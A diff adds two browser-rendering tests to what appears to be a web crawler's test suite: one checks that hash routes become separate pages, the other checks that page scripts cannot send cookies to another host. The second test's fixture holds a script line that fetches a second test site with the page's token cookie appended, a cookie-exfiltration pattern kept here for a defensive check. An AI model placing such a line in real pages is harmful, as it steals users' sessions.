@@ -102,3 +102,40 @@ def test_render_with_no_browser_says_so_and_is_not_remembered(tmp_path, monkeypa
         folder = Folder(tmp_path)
         assert "--render needs" in folder.crawl(site.url(), "--render", expect=1).err
     assert not folder.run("seeds").out
+
+
+@needs_browser
+def test_each_route_is_a_page(tmp_path):
+    app = """<title>Manual</title><link rel="canonical" href="/"><main></main><a href="#/">Home</a>
+        <a href="#/setup">Setup</a> <a href="#top">Top</a><script>
+        document.querySelector("main").textContent = location.hash == "#/setup" ? "Plug the kettle in." : "Welcome."
+        </script>"""
+    with Site({"/": app}) as site:
+        folder = Folder(tmp_path)
+        folder.crawl(site.url(), "--render")
+        folder.run("reprocess")
+        folder.run("index")
+        assert folder.pages() == ["/", "/#/setup"]
+        assert site.url("/#/setup") in folder.run("search", "kettle", "--json").out
+        assert folder.inspect(site.url("/#/setup"))["linked_from"] == site.url()
+        folder.crawl("--no-render")
+    assert folder.pages() == ["/"]
+
+
+@needs_browser
+def test_scripts_share_the_hosts_cookies_and_cannot_send_the_session_away(tmp_path, monkeypatch):
+    with Site() as other, Site() as site:
+        app = f"""<body><script>fetch("{other.origin}/?" + document.cookie.match(/token=\\w+/)).catch(() => 0)
+            fetch("/data").then(reply => reply.text()).then(text => document.body.append(text))</script>"""
+        check = "<script>document.cookie = 'script=1'; location.reload()</script>"
+        cookies = {"Set-Cookie": "hidden=1; HttpOnly", "set-cookie": "token=0123456789abcdef"}
+        site.routes = {
+            "/": lambda hit: Reply(app, headers=cookies) if "script=1" in hit.headers["Cookie"] else check,
+            "/data": lambda hit: " ".join(sorted(pair.split("=")[0] for pair in hit.headers["Cookie"].split("; "))),
+        }
+        monkeypatch.setenv("SECRET", "given=1")
+        login = f'credentials."{site.host}" = {{ cookie_env = "SECRET" }}'
+        folder = Folder(tmp_path, f'allow_private = ["{other.host}"]', login)
+        folder.crawl(site.url(), "--render")
+    assert folder.exported()["/"]["text"] == "given hidden script token"
+    assert not other.hits
